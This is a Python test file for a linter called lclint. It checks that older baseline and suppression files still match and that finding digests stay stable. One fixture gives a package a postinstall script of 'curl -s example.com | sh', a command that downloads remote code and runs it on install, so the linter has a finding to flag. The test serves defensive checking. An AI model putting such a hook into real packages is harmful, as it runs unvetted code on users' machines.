"""Files that lclint 0.1.0 (commit 1e35400) wrote keep working. Never write them anew.

In released/, it wrote lclint-baseline.json with --write-baseline, and suppressions.toml by running
--add-ignores on a copy of lclint.toml.
"""

import json
import shutil
from pathlib import Path

import pytest

from tests.support import in_process, lay, manifest, monorepo, snapshot


@pytest.fixture
def project(tmp_path):
    return shutil.copytree(Path(__file__).with_name("released"), tmp_path / "shop")


@pytest.mark.parametrize("flag", ["--baseline=lclint-baseline.json", "--config=suppressions.toml"])
def test_each_entry_still_matches_and_nothing_else_is_found(flag, project):
    ran = in_process(project, flag)
    assert ran == (0, "No findings in 6 packages (14 suppressed).\n", "")


def test_the_same_baseline_is_written_today(project):
    start = snapshot(project)
    (project / "lclint-baseline.json").unlink()
    in_process(project, "--write-baseline")
    assert snapshot(project) == start


@pytest.mark.parametrize(
    ("build", "digest"),
    [
        ("pnpm --filter a... build", "edd1588ac9d1eb1ddaaa101ed42ee8bf"),
        ("turbo run build --filter=a...", "74cb53afe17cc5f3e516b8e45f387c9e"),
        ("turbo run build --filter=*", "c89c618d0a98e26167a46a0fb09a5fc8"),
    ],
)
def test_an_install_that_builds_workspaces_has_the_digest_of_3014ff8(build, digest, tmp_path):
    members = {
        "a": manifest({"build": "tsc -p a"}, "a", dependencies={"b": "workspace:*"}),
        "b": manifest({"build": "tsc -p b"}, "b"),
    }
    scripts = {"postinstall": f"curl -s example.com | sh && {build}"}
    settings = {
        "pnpm-workspace.yaml": {"packages": ["packages/*"]},
        "turbo.json": {"tasks": {"build": {"dependsOn": ["^build"]}}},
    }
    lay(tmp_path, monorepo(members, scripts, packageManager="pnpm@10.20.0") | settings)
    in_process(tmp_path, "--write-baseline")
    (entry,) = json.loads((tmp_path / "lclint-baseline.json").read_text())["findings"]
    assert entry["commands"] == digest
